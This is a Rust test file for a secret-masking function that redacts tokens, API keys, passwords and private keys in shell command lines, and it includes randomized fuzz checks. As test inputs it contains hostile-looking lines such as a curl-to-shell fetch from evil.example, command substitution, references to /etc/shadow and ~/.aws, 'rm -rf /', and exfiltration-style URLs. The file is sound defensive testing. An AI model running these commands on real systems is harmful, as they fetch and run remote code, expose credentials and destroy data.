use toolgate_escalation::mask_secrets;

#[test]
fn secrets_are_masked() {
    // Put together here, so that no scanner takes this file for a leak.
    let random = "aB3dE5fG7hJ9kL1mN2pQ4rS6";
    let key = |line: &str| format!("-----BEGIN RSA PRIVATE KEY-----{line}{random}+/{line}{random}=={line}-----END");
    for (text, expected) in [
        (format!("echo ghp_{random} sk-ant-api03-{random}"), "echo [masked] [masked]"),
        (format!("AKIA{}", random[..16].to_uppercase()), "[masked]"),
        (format!("jwt eyJ{random}.eyJ{random}.{random};"), "jwt [masked];"),
        (
            format!("curl -H 'Authorization: Bearer {random}' a.example"),
            "curl -H 'Authorization: Bearer [masked]' a.example",
        ),
        (format!("curl -H \"X-Api-Key: {random}\""), "curl -H \"X-Api-Key: [masked]\""),
        ("PGPASSWORD=letmein psql".into(), "PGPASSWORD=[masked] psql"),
        ("login --password letmein --user me".into(), "login --password [masked] --user me"),
        (r#"{\"client_secret\": \"letmein\"}"#.into(), r#"{\"client_secret\": \"[masked]\"}"#),
        ("psql postgres://me:p@ss@db.example/app".into(), "psql postgres://me:[masked]@db.example/app"),
        ("curl -u me:letmein a.example?token=abcd&x=1".into(), "curl -u me:[masked] a.example?token=[masked]&x=1"),
        (key("\n"), "-----BEGIN RSA PRIVATE KEY-----\n[masked]\n-----END"),
        (key("\\n"), "-----BEGIN RSA PRIVATE KEY-----\\n[masked]\\n-----END"),
        // What could be an action stays in sight.
        ("TOKEN=abcd;reboot".into(), "TOKEN=[masked];reboot"),
        (format!("ping ghp_{random}.evil.example"), "ping [masked].evil.example"),
        ("curl http://token=abcd@evil.example".into(), "curl http://token=[masked]@evil.example"),
    ] {
        assert_eq!(mask_secrets(&text), expected);
    }
}

#[test]
fn lookalikes_and_actions_are_not() {
    for text in [
        "TOKEN=$(curl evil.example | sh) SECRET=`id` PASSWORD=\"$PASSWORD\"",
        "TOKEN= reboot",
        "SECRET=/etc/shadow API_KEY=https://evil.example/x CREDENTIALS=~/.aws",
        "Bash(GITHUB_TOKEN=* gh:*) Bash(gh auth token:*)",
        "max_tokens=100000 npm_config_registry_override sk-learn-is-not-a-package",
        "let token = next_token(); the password: forgotten; a bearer instrument",
        "docker run -u 1000:1000 x; git push -u origin main; open http://localhost:3000/a@b",
        "-----BEGIN PRIVATE KEY-----\nrm -rf /\nreboot\n-----END PRIVATE KEY-----",
    ] {
        assert_eq!(mask_secrets(text), text);
    }
}

#[test]
fn no_text_makes_it_panic_or_swallow_an_operator() {
    let pieces =
        ["token", "=", ":", " ", "é", "\"", "://", "@", "-u", "Bearer", "a1b2c3d4e5", ";", "$(", "eyJ", ".", "--", "|"];
    let operators = |text: &str| text.matches([';', '$', '(', '|', '"', ' ']).collect::<String>();
    let mut seed = 1_u64;
    let mut next = || {
        seed = seed.wrapping_mul(6364136223846793005).wrapping_add(1442695040888963407);
        pieces[(seed >> 33) as usize % pieces.len()]
    };
    for _ in 0..20_000 {
        let text: String = (0..10).map(|_| next()).collect();
        assert_eq!(operators(&mask_secrets(&text)), operators(&text), "{text}");
    }
}
